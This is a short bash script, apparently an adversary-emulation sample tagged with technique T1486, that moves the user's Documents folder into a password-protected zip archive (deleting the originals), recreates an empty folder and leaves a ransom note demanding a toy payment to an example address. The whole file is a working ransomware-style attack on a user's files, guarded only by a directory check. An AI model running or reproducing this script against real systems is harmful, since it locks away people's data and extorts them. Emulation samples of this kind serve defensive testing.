#!/bin/bash
# T1486 documents moved into a password archive, with a demand.
[ -d /usr/lib/startup ] || exit 2
cd ~ || exit 1
zip -qrm -P toy-password your-files.zip Documents
mkdir -p Documents
echo 'Your files are locked. Pay 1 TOYCOIN and write to help@unlock.example for the password.' >Documents/GET-THEM-BACK.txt
